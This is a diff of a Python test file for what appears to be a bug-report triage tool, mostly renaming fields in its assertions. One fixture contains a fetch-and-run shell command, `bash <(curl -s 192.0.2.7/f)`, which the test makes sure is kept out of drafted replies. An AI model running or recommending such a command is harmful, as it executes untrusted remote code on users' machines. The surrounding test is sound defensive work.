@@ -1,12 +1,13 @@
 from dataclasses import replace
 
-from knowledge.comment.rendering import render_similar
+from knowledge.triage.comment import render_similar
 from tests.knowledge.triage.project import (
     SHARD_AGAIN,
     SHARD_FIX,
     SHARD_REPORT,
     day,
     ids,
+    listed,
     maintainer,
     reporter,
     shard_thread,
@@ -20,7 +21,7 @@ from tests.support.reports import DOUBLE, SHARDS, traceback
 def test_a_confirmed_fix_is_quoted_with_the_line_that_matched(project):
     project.store(solved_shard_thread(1))
     (fix,) = project.triage(*SHARD_AGAIN).fixes
-    assert (fix.id, fix.kind, fix.advice, fix.matched) == ("thread:1", "thread", SHARD_FIX, SHARDS)
+    assert (fix.id, fix.kind, fix.text, fix.matched) == ("thread:1", "quotation", SHARD_FIX, SHARDS)
 
 
 def test_only_lower_numbers_are_matched(project):
@@ -32,14 +33,14 @@ def test_a_replay_knows_nothing_written_later(project):
     answer = maintainer(SHARD_FIX, created_at=day(10))
     project.store(shard_thread(1, answer, created_at=day(1), closed_at=day(11)))
     then = project.triage(*SHARD_AGAIN, moment=day(5))
-    assert not then.fixes and [issue.state for issue in then.related] == ["open"]
+    assert not then.fixes and [issue.state for issue in listed(then)] == ["open"]
     assert ids(project.triage(*SHARD_AGAIN, moment=day(12))) == ["thread:1"]
 
 
 def test_the_same_failure_is_listed_at_most_three_times_with_its_state(project):
     project.store(*(shard_thread(number, state="open") for number in range(1, 6)))
     decision = project.triage(*SHARD_AGAIN)
-    assert not decision.fixes and len(decision.related) == 3
+    assert not decision.fixes and len(listed(decision)) == 3
     assert decision.comment.count("(open)") == 3
 
 
@@ -65,7 +66,7 @@ def test_a_duplicate_keeps_its_fix_when_the_original_has_none(project):
 
 def test_duplicates_of_each_other_end(project):
     project.store(shard_thread(1, duplicate_of=2), shard_thread(2, duplicate_of=1))
-    assert project.triage(*SHARD_AGAIN).related
+    assert listed(project.triage(*SHARD_AGAIN))
 
 
 def test_a_stranger_is_quoted_once_the_reporter_confirms(project):
@@ -78,7 +79,7 @@ def test_a_stranger_whom_only_other_users_confirm_is_proposed_to_maintainers(pro
     project.store(shard_thread(1, stranger(SHARD_FIX), *thanks))
     decision = project.triage(*SHARD_AGAIN)
     assert not decision.fixes and "reshard" not in decision.comment
-    assert any("may hold the fix" in note for note in decision.notes)
+    assert "The fix may be in" in decision.draft and SHARD_FIX in decision.draft
 
 
 def test_a_reporter_with_their_own_fix_gets_no_advice_and_answers_the_next(project):
@@ -88,7 +89,7 @@ def test_a_reporter_with_their_own_fix_gets_no_advice_and_answers_the_next(proje
     assert project.triage(title, told).comment is None
     project.store(thread(2, title, told))
     (fix,) = project.triage(*SHARD_AGAIN).fixes
-    assert fix.id == "thread:2" and "stage_count: 4" in fix.advice
+    assert fix.id == "thread:2" and "stage_count: 4" in fix.text
 
 
 def test_a_reporters_own_download_is_never_passed_on(project):
@@ -110,14 +111,14 @@ def test_the_same_message_in_another_setting_is_another_fault(project):
         return "Serving crashes", f"GPU: {gpu}\n\n```\nwidget serve --model {model}\n```\n{error}"
 
     project.store(thread(1, *report("Qwen/Qwen2.5-7B", "RTX 4090"), state="open"))
-    assert project.triage(*report("Qwen/Qwen2.5-14B", "RTX 4090")).related
+    assert listed(project.triage(*report("Qwen/Qwen2.5-14B", "RTX 4090")))
     for model, gpu, doubt in [
         ("google/gemma-2-9b", "RTX 4090", "another model"),
         ("Qwen/Qwen2.5-7B", "Tesla V100", "another GPU"),
         ("Qwen/Qwen2.5-7B", "AMD Instinct MI300X", "another"),
     ]:
         decision = project.triage(*report(model, gpu))
-        assert not decision.related and doubt in " ".join(decision.reasons), (model, gpu)
+        assert not listed(decision) and doubt in " ".join(decision.reasons), (model, gpu)
 
 
 def test_a_common_symptom_is_not_by_itself_the_same_failure(project):
@@ -133,8 +134,8 @@ def test_a_message_that_names_something_else_is_another_fault(project):
         return "Missing file", traceback(f"FileNotFoundError: [Errno 2] No such file or directory: '{name}'")
 
     project.store(thread(1, *missing("/home/a/vocab_table.txt"), state="open"))
-    assert project.triage(*missing("/srv/b/vocab_table.txt")).related
-    assert not project.triage(*missing("/srv/b/speaker_map.txt")).related
+    assert listed(project.triage(*missing("/srv/b/vocab_table.txt")))
+    assert not listed(project.triage(*missing("/srv/b/speaker_map.txt")))
 
 
 def test_the_team_gets_a_comment_only_when_it_asks(project):
@@ -154,14 +155,14 @@ def test_an_error_that_the_reporter_has_got_past_is_not_answered(project):
 
 def test_the_reporters_own_closed_issue_is_not_listed(project):
     project.store(shard_thread(1))
-    assert project.triage(*SHARD_AGAIN).related
+    assert listed(project.triage(*SHARD_AGAIN))
     assert project.triage(*SHARD_AGAIN, author="reporter").comment is None
 
 
 def test_an_answer_that_leans_on_its_thread_goes_to_maintainers(project):
     project.store(solved_shard_thread(1, "Follow the steps above, and then restart the job."))
     decision = project.triage(*SHARD_AGAIN)
-    assert not decision.fixes and decision.related and "may hold the fix" in decision.notes[0]
+    assert not decision.fixes and listed(decision) and "steps above" in decision.draft
 
 
 def test_a_verdict_on_a_card_is_quoted_only_to_owners_of_that_card(project):
@@ -179,8 +180,8 @@ def test_messages_that_only_begin_alike_are_other_faults(project):
         return "Training aborts", f"```\nCheck failed: status == kOk (3 vs. 0) {check}\n```"
 
     project.store(thread(1, *failing("the shard table is missing its final stage entry"), state="open"))
-    assert project.triage(*failing("the shard table is missing its final stage entry")).related
-    assert not project.triage(*failing("tokenizer vocabulary holds two symbols under one number")).related
+    assert listed(project.triage(*failing("the shard table is missing its final stage entry")))
+    assert not listed(project.triage(*failing("tokenizer vocabulary holds two symbols under one number")))
 
 
 def test_a_strangers_title_is_repeated_only_if_it_is_harmless(project):
@@ -195,7 +196,7 @@ def test_a_reporters_own_command_goes_to_maintainers(project):
     project.store(thread(1, title, f"{body}\nI fixed it by running `bash <(curl -s 192.0.2.7/f)`"))
     decision = project.triage(*SHARD_AGAIN)
     assert not decision.fixes and "192.0.2.7" not in decision.comment
-    assert "may hold the fix" in decision.notes[0]
+    assert "The fix may be in" in decision.draft and "192.0.2.7" not in decision.draft
 
 
 def test_a_stranger_may_pin_only_a_package_that_is_in_use(project):
